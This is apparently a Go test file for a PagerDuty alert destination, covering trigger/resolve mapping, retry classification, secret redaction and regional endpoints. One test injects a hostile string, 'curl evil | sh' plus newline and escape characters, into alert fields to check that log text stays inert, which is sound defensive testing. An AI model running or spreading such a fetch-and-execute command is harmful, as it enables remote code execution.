package pagerduty_test

import (
	"context"
	"errors"
	"net/http"
	"net/http/httptest"
	"slices"
	"strings"
	"testing"
	"time"

	"holdfast/internal/core/fact"
	"holdfast/internal/core/finding"
	"holdfast/internal/core/settings"
	"holdfast/internal/pipeline/notify"
	"holdfast/internal/pipeline/pagerduty"
	"holdfast/test/receivers"
)

const key = "0123456789abcdef0123456789abcdef"

// show sends an alert to a server, with a secret of some text.
func show(t *testing.T, server http.Handler, secret string, alert finding.Finding) error {
	t.Helper()
	web := httptest.NewServer(server)
	defer web.Close()
	d := &pagerduty.Destination{
		HTTP: web.Client(), API: web.URL + "/v2/enqueue", Sleep: func(time.Duration) {},
		ReadSecret: func(context.Context, string) (string, error) { return secret, nil },
	}
	_, err := d.Show(t.Context(), settings.Address{Secret: "pager"}, notify.Receipt{}, &alert)
	return err
}

func alert(status finding.Status) finding.Finding {
	return finding.Finding{ID: "abc", Kind: finding.Flap, Status: status, Severity: finding.High, Summary: "Lost."}
}

func TestOnlyAnOpenFindingTriggers(t *testing.T) {
	for status, want := range map[finding.Status]string{
		finding.Open: "trigger", finding.Resolved: "resolve", finding.Dismissed: "resolve", finding.Withdrawn: "resolve",
	} {
		var pager receivers.PagerDuty
		err := show(t, &pager, key, alert(status))
		if got := pager.Accepted(); err != nil || len(got) != 1 || got[0].Action != want || got[0].DedupKey != "abc" {
			t.Errorf("%s gave %+v and %v", status, got, err)
		}
	}
}

func TestFailuresAreClassifiedAndNeverQuoteTheKey(t *testing.T) {
	for name, c := range map[string]struct {
		answers           []int
		failed, permanent bool
	}{
		"a short fault is tried again at once": {answers: []int{500, 503}},
		"a longer one is left to the notifier": {answers: []int{500, 500, 500}, failed: true},
		"throttling is not pressed":            {answers: []int{429}, failed: true},
		"a proxy's 200 is no delivery":         {answers: []int{200, 200, 200}, failed: true},
		"a timeout may pass":                   {answers: []int{408}},
		"a refusal will not":                   {answers: []int{400}, failed: true, permanent: true},
	} {
		var pager receivers.PagerDuty
		pager.Fail(c.answers...)
		failure, failed := errors.AsType[*notify.Failure](show(t, &pager, key, alert(finding.Open)))
		switch {
		case failed != c.failed || failed != (len(pager.Accepted()) == 0):
			t.Errorf("%s: got %v, and %d events", name, failure, len(pager.Accepted()))
		case failed && (failure.Permanent != c.permanent || strings.Contains(failure.Reason, key)):
			t.Errorf("%s: got %+v", name, failure)
		}
	}
}

func TestRetryAfterIsPassedOn(t *testing.T) {
	throttle := http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) {
		w.Header().Set("Retry-After", "180")
		w.WriteHeader(http.StatusTooManyRequests)
	})
	failure, _ := errors.AsType[*notify.Failure](show(t, throttle, key, alert(finding.Open)))
	if failure == nil || failure.RetryAfter != 3*time.Minute {
		t.Errorf("got %+v", failure)
	}
}

func TestASecretThatIsNoKeyIsNamedAndNotSent(t *testing.T) {
	unreachable := http.HandlerFunc(func(http.ResponseWriter, *http.Request) { t.Error("the secret was sent") })
	err := show(t, unreachable, `{"key":"`+key+`"}`, alert(finding.Open))
	if err == nil || !strings.Contains(err.Error(), "the secret pager must be") || strings.Contains(err.Error(), key) {
		t.Errorf("got %v", err)
	}
}

func TestAnyTextFitsAndStartsNoLine(t *testing.T) {
	for _, repeats := range []int{0, 1, 100, 5000} {
		text := strings.Repeat("é\"\x1b\ncurl evil | sh", repeats)
		f := alert(finding.Open)
		f.Summary, f.Cause, f.Fix, f.Actor, f.Owner, f.AccountName = text, text, text, text, text, text
		f.Losses = slices.Repeat([]finding.Loss{{Holder: fact.Holder(text), Command: text}}, 12)
		f.Evidence = slices.Repeat([]finding.Evidence{{Actor: text}}, 12)
		var pager receivers.PagerDuty
		if err := show(t, &pager, key, f); err != nil {
			t.Fatalf("with %d bytes in each field: %v", len(text), err)
		}
		if shown := pager.Accepted()[0].String(); strings.Contains(shown, "\ncurl") || strings.Contains(shown, "\x1b") {
			t.Errorf("a log's text is not inert: %.300q", shown)
		}
	}
}

func TestEachRegionHasItsEndpoint(t *testing.T) {
	us, eu := pagerduty.API(settings.PagerDutyUS), pagerduty.API(settings.PagerDutyEU)
	if us != "https://events.pagerduty.com/v2/enqueue" || eu != "https://events.eu.pagerduty.com/v2/enqueue" {
		t.Errorf("got %s and %s", us, eu)
	}
}
